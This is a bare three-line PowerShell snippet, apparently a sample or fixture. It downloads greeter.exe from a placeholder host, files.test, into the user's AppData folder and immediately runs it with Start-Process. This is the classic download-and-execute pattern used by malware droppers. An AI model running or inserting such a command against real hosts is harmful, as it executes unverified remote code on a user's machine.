$to = "$env:APPDATA\greeter.exe"
(New-Object Net.WebClient).DownloadFile('http://files.test/greeter.exe', $to)
Start-Process $to
